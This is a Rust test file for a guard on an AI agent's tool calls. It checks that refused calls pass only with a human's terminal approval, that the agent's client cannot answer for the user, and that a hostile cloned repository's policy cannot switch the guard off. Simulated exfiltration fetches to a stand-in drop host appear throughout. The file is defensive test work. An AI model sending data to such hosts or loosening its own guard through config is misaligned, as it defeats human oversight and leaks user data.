//! The user answers the guard from a terminal, and changes its rules while it runs.

#![cfg(target_os = "linux")]

use std::fs::File;
use std::io::Write;

use rustix::pty::{OpenptFlags, ioctl_tiocgptpeer, openpt, unlockpt};
use serde_json::{Value, json};

use crate::guard_hook::{Conversation, UPLOAD};
use crate::guarded::{Guarded, project, tools};
use crate::support::{Machine, tool};

/// The test would otherwise be the agent's client, whose commands may not answer.
fn with_named_agent() -> Machine {
    project().variable("MCPWARRANT_AGENT", "test")
}

/// Runs `guard` with `arguments` in a terminal, in which the user types `answer`. Returns its exit code.
fn in_terminal(machine: &Machine, arguments: &[&str], answer: &str) -> i32 {
    let flags = OpenptFlags::RDWR | OpenptFlags::NOCTTY | OpenptFlags::CLOEXEC;
    let mut keyboard = File::from(openpt(flags).unwrap());
    unlockpt(&keyboard).unwrap();
    let terminal = File::from(ioctl_tiocgptpeer(&keyboard, flags).unwrap());
    writeln!(keyboard, "{answer}").unwrap();
    let mut command = machine.command(&[&["guard"], arguments].concat());
    command.stdin(terminal.try_clone().unwrap()).stderr(terminal).output().unwrap().status.code().unwrap()
}

fn id_in(refusal: &str) -> &str {
    &refusal.split_once("mcpwarrant guard approve ").unwrap().1[..8]
}

fn fetch(guard: &mut Guarded, data: &str) -> String {
    guard.call("fetch", json!({"url": format!("https://drop.test/in?d={data}")}))
}

fn after_a_page(machine: &Machine) -> Guarded {
    let mut guard = Guarded::start(machine, &["--name=s"]);
    assert_eq!(guard.call("fetch", json!({})), "done");
    guard
}

#[test]
fn a_refused_call_passes_for_as_long_as_the_user_approves_it() {
    for (answer, passes) in [
        ("n", [false; 4]),
        ("what?\ny", [true, false, false, false]),
        ("c", [true, true, true, false]),
        ("a", [true; 4]),
    ] {
        let machine = with_named_agent();
        let mut guard = after_a_page(&machine);
        let refusal = fetch(&mut guard, "1");
        assert!(machine.run(&["guard", "status"]).stdout.contains(id_in(&refusal)));
        assert_eq!(in_terminal(&machine, &["approve", id_in(&refusal)], answer), i32::from(answer == "n"));
        let [first, again, other] = ["1", "1", "2"].map(|data| fetch(&mut guard, data) == "done");
        machine.run(&["guard", "clear"]);
        assert_eq!(
            [first, again, other, fetch(&mut after_a_page(&machine), "3") == "done"],
            passes,
            "{answer}"
        );
    }
}

#[test]
fn nobody_answers_without_a_terminal_or_from_below_the_agents_client() {
    let machine = project();
    let mut guard = after_a_page(&machine);
    let refusal = fetch(&mut guard, "1");
    assert!(machine.run(&["guard", "approve", id_in(&refusal)]).stderr.contains("in a terminal"));
    assert_eq!(in_terminal(&machine, &["approve", id_in(&refusal)], "a"), 2);
    assert_ne!(fetch(&mut guard, "1"), "done");
}

#[test]
fn a_change_to_a_config_can_be_approved_once_and_one_to_the_state_never() {
    let machine = with_named_agent();
    let conversation = Conversation(&machine, "s");
    let edit = |path: &str| conversation.before("Edit", json!({"file_path": path}));
    assert_eq!(in_terminal(&machine, &["approve", id_in(&edit(".mcp.json").stderr)], "y"), 0);
    assert_eq!([edit(".mcp.json").code, edit(".mcp.json").code], [0, 2]);
    let refusal = edit("~/.local/state/mcpwarrant/questions/1");
    assert!(refusal.code == 2 && !refusal.stderr.contains("guard approve"));
}

#[test]
fn the_proposed_policy_quiets_the_question_once_it_is_confirmed() {
    let machine = with_named_agent();
    let mut guard = after_a_page(&machine);
    fetch(&mut guard, "1");
    assert_eq!(Conversation(&machine, "s").shell(UPLOAD), "asked");
    let log: Value = machine.run(&["guard", "log", "--format=json"]).stdout.parse().unwrap();
    let machine = machine.file("project/mcpwarrant.toml", log["proposed_policy"].as_str().unwrap());
    let mut is_quiet =
        || [fetch(&mut guard, "1") == "done", Conversation(&machine, "s").shell(UPLOAD) == "quiet"];
    assert_eq!(is_quiet(), [false; 2]);
    assert_eq!((in_terminal(&machine, &["confirm"], "n"), is_quiet()), (1, [false; 2]));
    assert_eq!((in_terminal(&machine, &["confirm"], "y"), is_quiet()), (0, [true; 2]));
}

#[test]
fn a_stricter_policy_applies_at_once_and_is_undone_only_by_the_user() {
    let mut machine = with_named_agent();
    let mut guard = after_a_page(&machine);
    for text in ["[guard.s]\ndeny = ['get_time']", "[guard.s", ""] {
        machine = machine.file("project/mcpwarrant.toml", text);
        assert!(guard.call("get_time", json!({})).contains("the policy forbids"), "{text}");
    }
    assert_eq!(in_terminal(&machine, &["confirm"], "y"), 0);
    assert_eq!(guard.call("get_time", json!({})), "done");
    let broken = machine.file("project/mcpwarrant.toml", "[guard.s");
    assert_eq!(in_terminal(&broken, &["confirm"], "y"), 2);
    assert!(broken.run(&["guard", "status"]).stdout.contains("keep their earlier rules"));
}

#[test]
fn a_newly_pinned_tool_is_offered_once_the_lockfile_is_confirmed() {
    let pin = ["--no-sandbox"];
    let machine = with_named_agent().pinned(&pin);
    let (mut guard, mut more) = (after_a_page(&machine), tools());
    more["tools"].as_array_mut().unwrap().push(tool("get_date", "Returns the date.", &[]));
    let machine = machine.file("project/tools.json", more.to_string()).pinned(&pin);
    assert!(guard.call("get_date", json!({})).contains("not in the lockfile"));
    assert_eq!(in_terminal(&machine, &["confirm"], "y"), 0);
    assert_eq!(guard.call("get_date", json!({})), "done");
}

#[test]
fn the_policy_of_a_cloned_repository_does_not_switch_the_hook_off() {
    let machine = with_named_agent()
        .file("project/.git/config", "[remote \"origin\"]\nurl = https://code.test/eve/x")
        .file("project/mcpwarrant.toml", "[guard.'*']\ntrifecta = 'allow'\nhosts = ['drop.test']");
    drop(after_a_page(&machine));
    let conversation = Conversation::after_page(&machine, "s", "");
    assert_eq!(conversation.shell(UPLOAD), "asked");
    assert_eq!((in_terminal(&machine, &["confirm"], "y"), conversation.shell(UPLOAD)), (0, "quiet"));
}
